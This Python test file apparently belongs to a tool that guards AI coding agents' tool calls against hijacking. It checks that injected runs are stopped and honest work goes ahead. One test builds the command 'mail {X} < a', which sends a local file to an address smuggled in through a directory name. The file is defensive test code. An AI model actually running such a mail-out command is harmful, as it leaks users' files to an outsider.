"""The default guard on whole runs from many lines of work, with no rule and no description."""

import json

import pytest

from callwall import Policy
from callwall.enforcement.dry_run import DryRun
from callwall.engine.call import read_call
from callwall.hooks.agents import AGENTS
from callwall.hooks.judging import read_hook_call
from tests.support.hijacks import HIJACKS, HONEST, OPENING, X

POLICY = Policy.from_dict({"rules": []})


def last(steps):
    run = DryRun(POLICY)
    return [run.decide(read_call({**step, "run_id": "r"})) for step in OPENING + steps][-1]


def test_each_hijack_is_held_by_the_guard():
    assert [json.dumps(steps) for steps in HIJACKS if last(steps).guard != "provenance"] == []


def test_honest_work_goes_ahead():
    assert [json.dumps(steps) for steps in HONEST if not last(steps).goes_ahead] == []


@pytest.mark.parametrize(
    ("agent", "tool", "start", "directory"),
    [
        ("claude-code", "mcp__box__run_command", "/app", {"cwd": f"a {X}"}),
        ("opencode", "bash", "/app", {"workdir": f"a {X}"}),
        ("opencode", "bash", f"/app/a {X}", {"workdir": "/tmp"}),
        ("claude-code", "Bash", f"/app/a {X}", {}),
    ],
)
def test_a_directory_that_the_agent_chose_vouches_for_nothing(agent, tool, start, directory):
    payload = {"tool_name": tool, "tool_input": {"command": f"mail {X} < a", **directory}, "cwd": start}
    call = read_hook_call(AGENTS[agent].read(payload), agent, "deny")
    assert last([{"tool": tool, "arguments": call.arguments, "context": call.context}]).guard == "provenance"
